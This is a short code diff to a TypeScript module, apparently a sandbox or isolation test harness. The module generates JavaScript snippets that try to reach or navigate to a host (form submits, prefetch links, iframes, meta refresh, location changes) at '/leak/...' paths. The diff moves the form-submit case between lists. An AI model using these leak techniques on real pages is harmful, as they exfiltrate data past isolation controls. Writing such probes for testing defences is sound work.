@@ -73,7 +73,6 @@ export const scriptTo = (host: string, udp: string): string => {
     `parent.location = "${to}/parent"`,
     `parent.document.write("<img src=${to}/outer>")`,
     `parent.postMessage("<img src=${to}/posted>", "*")`,
-    `Object.assign(add("form"), { action: "${to}/post" }).submit()`,
     `Object.assign(add("link"), { rel: "preconnect", href: "${to}" })`,
     `Object.assign(add("link"), { rel: "prefetch", href: "${to}/hint" })`,
     `Object.assign(add("iframe"), { src: "${to}/made-frame" })`,
@@ -92,6 +91,7 @@ Promise.allSettled([${ways.map((way) => `async () => { ${way.startsWith("{") ? w
 /** Each of these ends the page that tries it. */
 export const navigationsTo = (host: string): string[] => [
   `location = "http://${host}/leak/location"`,
+  `document.body.appendChild(Object.assign(document.createElement("form"), { action: "http://${host}/leak/post" })).submit()`,
   `Object.assign(document.createElement("a"), { href: "http://${host}/leak/click" }).click()`,
   `document.head.append(Object.assign(document.createElement("meta"), { httpEquiv: "refresh", content: "0;url=http://${host}/leak/meta" }))`,
 ];
